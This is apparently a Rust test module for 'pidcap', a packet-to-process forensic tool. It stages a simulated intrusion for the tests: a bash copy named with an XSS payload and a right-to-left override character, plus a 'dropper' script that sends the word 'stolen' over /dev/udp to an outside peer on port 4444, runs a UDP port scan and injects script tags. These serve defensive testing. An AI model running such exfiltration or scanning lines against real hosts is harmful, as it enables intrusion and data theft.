//! From an address to a process and its packets, on what real probes captured.

mod anonymous;
mod api;
mod commands;
mod covert;
mod import;
mod log;
mod page;
mod wireshark;

use std::{path::PathBuf, process::Command, sync::LazyLock};

use pidcap_tests::{host::Host, peer, run, stack::Stack};
use serde_json::Value;

use crate::scratch;

/// As the file is named, and as pidcap shows it.
const HOSTILE: [&str; 2] =
    ["<img src=x onerror=alert(1)>\"'\n\u{202e}", "<img src=x onerror=alert(1)>\"'\\x0a\\u{202e}"];
const SCANNED_PORTS: usize = 130;

struct Scene {
    stack: Stack,
    desk: Host,
    site: Host,
}

/// Two hosts' sealed evidence. On the desk, a script has launched an intruder's program and a scan.
fn scene() -> &'static Scene {
    static SCENE: LazyLock<Scene> = LazyLock::new(|| {
        let (stack, desk, site, work) =
            (Stack::unstarted(&scratch("")), Host::new("desk"), Host::new("site"), scratch("scene"));
        run(stack.script("up").arg("--detect"));
        peer::start();
        std::fs::copy("/bin/bash", work.join(HOSTILE[0])).unwrap();
        let probes = [&desk, &site].map(|host| host.probe(&stack, &[]));
        site.sh(&format!("echo welcome >{work:?}/index.html; busybox httpd -p 80 -h {work:?}"));
        let script = format!(
            "./\\<img* -c 'echo stolen >/dev/udp/{outside}/4444; true' '<script>alert(2)</script>'
             curl --disable --noproxy '*' -sf http://{site}/
             ping -c 2 -i 0.01 {site}; ping -c 1 -s 4000 {}
             (for ((port = 0; port < {SCANNED_PORTS}; port++)); do echo >/dev/udp/{site}/$((20000 + port)); done); true",
            peer::V6,
            outside = peer::V4,
            site = site.address(),
        );
        std::fs::write(work.join("dropper"), script).unwrap();
        desk.sh(&format!("cd {work:?}; bash -e dropper; true"));
        probes.into_iter().for_each(|probe| _ = probe.stop());
        stack.drain();
        Scene { stack, desk, site }
    });
    &SCENE
}

impl Scene {
    /// Its default keys are made in the stack's folder.
    fn pidcap(&self, action: &str) -> Command {
        let mut command = self.stack.pidcap(action);
        command.env("XDG_STATE_HOME", self.stack.folder.join("state"));
        command
    }

    fn lines(&self, action: &str, arguments: &[&str]) -> Vec<Value> {
        run(self.pidcap(action).arg("--json").args(arguments))
            .lines()
            .map(|line| serde_json::from_str(line).unwrap())
            .collect()
    }

    fn files(&self) -> Vec<PathBuf> {
        [&self.desk, &self.site].map(|host| self.stack.files(&host.name, "pcapng")).concat()
    }
}
